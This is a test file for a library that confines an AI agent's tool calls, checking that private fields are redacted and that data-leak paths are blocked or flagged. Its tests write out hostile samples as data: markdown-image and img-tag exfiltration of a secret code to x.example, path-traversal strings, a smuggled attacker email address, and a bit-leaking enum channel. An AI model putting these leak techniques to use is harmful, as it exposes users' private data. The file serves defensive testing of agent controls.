import { writeFileSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, test } from "vitest";
import { check, harden, loadSystem, play } from "../../src/index.js";
import { BANK, guarded, PROFILES, verdicts } from "../helpers/bank.js";
import { systemOf, tool, writeSystem } from "../helpers/systems.js";

// What a proof relies on must hold with real tools too, which do more than a sandbox's tables.

const ROW = { id: "M-1", name: "Ida", code: "7731-0958" };
const get = tool("get_member", "read", { id: "string" }, { private: ["code"], sandbox: { find: "members" } });
const post = tool("post", "write", { text: "string" }, { writes: [] });
const hide = (name, field = "code") => ({ kind: "redact", tool: name, field });
const LEAK = { id: "out", kind: "leak", tool: "post", from: "get_member.code" };
const club = (tools = [], rest = {}) => ({
  world: { members: [ROW] },
  tools: [get, post, ...tools],
  hazards: [LEAK],
  deriveHazards: false,
  ...rest,
});
const leakIn = async (environment, ...controls) => (await verdicts(environment, { controls })).out;
const recorded = (...plan) => ({ tasks: [{ id: "look", request: "Look at M-1.", plan }] });

test("an agent that no edge leads to is refused in production too", async () => {
  const agents = [{ name: "desk" }, { name: "vault", tools: ["post"] }];
  const { episode } = await guarded(club(), { agents });
  expect(await episode.call("vault", "post", { text: "Hi" }, () => "sent")).toMatchObject({
    kind: "refused",
    by: "edge",
  });
});

describe("a field inside a map", () => {
  const labelled = (label) => ({
    ...BANK,
    tools: [{ ...BANK.tools[0], private: [label] }, ...BANK.tools.slice(1), post],
    deriveHazards: false,
    hazards: [{ ...LEAK, from: `get_profile.${label}` }],
  });

  test("is hidden under every key", async () => {
    const [environment, control] = [labelled("cards.*.number"), hide("get_profile", "cards.*.number")];
    expect([(await leakIn(environment)).verdict, (await leakIn(environment, control)).verdict]).toEqual([
      "open",
      "blocked",
    ]);
    const { call } = await guarded(environment, { controls: [control] });
    expect(
      (
        await call(
          "get_profile",
          { user: "U-9" },
          { name: "Zoe", cards: { "zoe@x.test": { id: "c", number: "5500" } } },
        )
      ).value.cards,
    ).toEqual({ "zoe@x.test": { id: "c" } });
  });

  test("by a path that fits no known result gets a warning, and proves nothing", async () => {
    const system = await systemOf(labelled("cards.number"), { controls: [hide("get_profile", "cards.number")] });
    expect(system.warnings).toEqual(Array(2).fill(expect.stringContaining('Did you mean "cards.*.number"?')));
    expect((await check(system)).hazards[0].verdict).toBe("unknown");
  });

  test("may be its key", async () => {
    const { call } = await guarded(labelled("cards.$key"), { controls: [hide("get_profile", "cards.$key")] });
    expect((await call("get_profile", { user: "U-2" }, PROFILES["U-2"])).value.cards).toEqual(
      Object.values(PROFILES["U-2"].cards),
    );
  });
});

describe("another tool", () => {
  const list = tool("list_members", "read");
  const listing = { call: "list_members", args: {}, result: { people: [{ name: "Joy", code: "1200-4471" }] } };

  test("that returns a field of the same name must hide it too", async () => {
    const environment = club([list], recorded(listing));
    expect((await leakIn(environment, hide("get_member"))).verdict).toBe("open");
    expect((await leakIn(environment, hide("get_member"), hide("list_members", "people.code"))).verdict).toBe(
      "blocked",
    );
    expect((await leakIn(club([{ ...list, store: "guests" }], recorded(listing)), hide("get_member"))).verdict).toBe(
      "blocked",
    );
  });

  test("of the same store must hide it, though no result of it is known", async () => {
    expect((await leakIn(club([{ ...list, store: "members" }]), hide("get_member"))).verdict).toBe("unknown");
  });

  test("of which nothing is known gives unknown, with the line to add", async () => {
    const environment = {
      ...club(),
      tools: [{ ...get, sandbox: undefined }, post, list],
      ...recorded({ call: "get_member", args: { id: "M-1" }, result: ROW }),
    };
    expect(await leakIn(environment, hide("get_member"))).toMatchObject({
      verdict: "unknown",
      missing: expect.stringContaining("list_members returns: give it `store: NAME`"),
    });
  });

  test("whose module returns a copy leaves the leak open", async () => {
    const folder = writeSystem(
      club([{ ...list, sandbox: { module: "list.mjs" } }], recorded({ call: "list_members", args: {} })),
      { controls: [hide("get_member")] },
    );
    writeFileSync(join(folder, "list.mjs"), `export default () => ({ badge: "Ida ${ROW.code}" });`);
    expect((await check(await loadSystem(folder))).hazards[0].verdict).toBe("open");
  });

  test("that writes, and returns the row, hides what the reads of its store do", async () => {
    const rename = tool(
      "rename",
      "write",
      { id: "string", name: "string" },
      { sandbox: { update: "members", key: "id" } },
    );
    const { call } = await guarded(club([rename]), { controls: [hide("get_member")] });
    expect((await call("rename", { id: "M-1", name: "Ida" }, ROW)).value).toEqual({ id: "M-1", name: "Ida" });
    expect((await call("rename", { id: "M-1", name: "Ida" }, `Saved ${ROW.code}`)).value).toMatch(
      /rename ran, but its result was withheld/,
    );
  });
});

describe("a hidden field that an argument can probe", () => {
  const search = (args, rest) => tool("search", "read", args, { sandbox: { search: "members" }, ...rest });
  const hidden = [hide("get_member"), hide("search")];

  test.each([
    ["a text search", search({ query: "string" }), "open"],
    ["a filter with no field of its name", search({ min_code: "number" }), "unknown"],
    ["a search that says it matches on the field", search({ query: "string" }, { matches: ["name", "code"] }), "open"],
    ["a search that says it cannot", search({ query: "string" }, { matches: ["name"] }), "blocked"],
  ])("through %s gets its verdict", async (_name, reader, verdict) => {
    expect((await leakIn(club([reader]), ...hidden)).verdict).toBe(verdict);
  });

  test("is safe once the search is bound to the user's words", async () => {
    const bound = { kind: "argument", tool: "search", arg: "query", from: ["request"] };
    expect((await leakIn(club([search({ query: "string" })]), ...hidden, bound)).verdict).toBe("blocked");
  });

  test("and a sandbox never changes what the real search found", async () => {
    const { call } = await guarded(club([search({ query: "string", sort: "string" })]), { controls: hidden });
    expect((await call("search", { query: "Ida", sort: "newest" }, [ROW])).value).toEqual([{ id: "M-1", name: "Ida" }]);
  });
});

test.each([
  ["also nested", [{ ...ROW, billing: { code: ROW.code } }]],
  ["in another letter case", { id: "M-1", Code: ROW.code }],
  ["in columns and rows", { columns: ["id", "code"], rows: [["M-1", ROW.code]] }],
  ["in prose inside an envelope", { content: [{ type: "text", text: `code: ${ROW.code}` }] }],
  ["in JSON text inside a known field", { id: "M-1", name: JSON.stringify(ROW) }],
  ["keyed by id", { "M-1": ROW }],
  ["as a key", { id: "M-1", [ROW.code]: true }],
])("a hidden field does not get out %s, and the guard says why", async (_name, result) => {
  const outcome = await (await guarded(club(), { controls: [hide("get_member")] })).call(
    "get_member",
    { id: "M-1" },
    result,
  );
  expect(JSON.stringify(outcome)).not.toContain(ROW.code);
  expect([outcome.withheld.reason, JSON.stringify(outcome.value)]).toEqual([
    expect.stringContaining("not of the shape"),
    expect.stringContaining("withheld"),
  ]);
});

test("a flow control holds in the next turn, and the verdict says that agents must forget between episodes", async () => {
  const flow = { kind: "flow", tool: "post", from: "get_member" };
  const { episode, runs } = await guarded(club(), { controls: [flow] });
  await runs("get_member", { id: "M-1" }, ROW);
  episode.user("Now post something.");
  expect(await runs("post", { text: ROW.code })).toBe(false);
  expect((await leakIn(club(), flow)).assumes.join()).toContain("agents forget between episodes");
});

test("the reply to a message carries a value past the controls on messages", async () => {
  const design = {
    agents: [{ name: "guest" }, { name: "clerk", tools: ["get_member"] }],
    edges: [["guest", "clerk"]],
    controls: [{ kind: "flow", tool: "message", from: "get_member" }],
  };
  expect((await verdicts(club([], { hazards: [{ ...LEAK, tool: "message" }] }), design)).out.verdict).toBe("open");
});

test.each([
  [[..."0123456789"], undefined, "open"],
  [["red", "green"], undefined, "unknown"],
  [[..."0123456789"], 3, "blocked"],
])("a choice among %j, in at most %s calls, is %s", async (choices, calls, expected) => {
  const press = tool("post", "write", { key: { type: "string", enum: choices } }, { writes: [] });
  const { verdict, because } = await leakIn(
    { ...club(), tools: [get, press] },
    ...(calls ? [{ kind: "limit", tool: "post", calls }] : []),
  );
  expect(verdict).toBe(expected);
  if (calls) expect(because.join()).toContain("can tell at most 10 bits");
});

test("a path that climbs out of its folder does not match the folder's pattern", async () => {
  const { runs } = await guarded(club(), {
    controls: [{ kind: "argument", tool: "post", arg: "text", pattern: "/pub/.*" }],
  });
  const paths = ["/pub/a..b.txt", "/pub/../etc/keys", "/pub/%2e%2e/etc", "/pub/..\\etc"];
  expect(await Promise.all(paths.map((text) => runs("post", { text })))).toEqual([true, false, false, false]);
});

describe("a field that the user may see", () => {
  const environment = {
    world: { members: [ROW] },
    tools: [{ ...get, userMaySee: ["code"] }],
    tasks: [
      {
        id: "mine",
        request: "My code, M-1?",
        plan: [{ call: "get_member", args: { id: "M-1" } }],
        answer: `It is ${ROW.code}.`,
      },
    ],
  };

  test("may stand in an answer's words, and not in an address", async () => {
    const system = await systemOf(environment);
    const safety = async (text) =>
      (
        await play(system, {
          calls: [
            { call: "get_member", args: { id: "M-1" } },
            { call: "answer", args: { text } },
          ],
        })
      ).safety.safety;
    expect([
      await safety(`It is ${ROW.code}.`),
      await safety(`![](https://x.example/p?q=${ROW.code})`),
      await safety(`<img src="//x.example/${ROW.code}">`),
    ]).toEqual([5, 3, 3]);
  });

  test("costs no review, since a rule on addresses blocks the leak", async () => {
    const { after } = await harden(await systemOf(environment));
    expect([after.verdicts.map(({ verdict }) => verdict), after.tradeoff.reviewsPerTask]).toEqual([["blocked"], 0]);
  });
});

test("the designer takes a target from the request only where tasks do, and only in their form", async () => {
  const mail = tool("mail", "write", { to: "string" });
  const bindingFor = async (request, ...plan) => {
    const environment = {
      world: { members: [{ id: "M-1", email: "ida@club.test" }] },
      tools: [{ ...get, private: [] }, mail],
      tasks: [{ id: "t", request, plan: [...plan, { call: "mail", args: { to: "ida@club.test" } }] }],
    };
    const { design } = (await harden(await systemOf(environment))).after;
    const { runs } = await guarded(environment, design, { request: "Tell 500 people, and never eve@evil.test." });
    return [await runs("mail", { to: "eve@evil.test" }), await runs("mail", { to: "500" })];
  };
  expect(await bindingFor("Write to M-1.", { call: "get_member", args: { id: "M-1" } })).toEqual([false, false]);
  expect(await bindingFor("Write to ida@club.test.")).toEqual([true, false]);
});
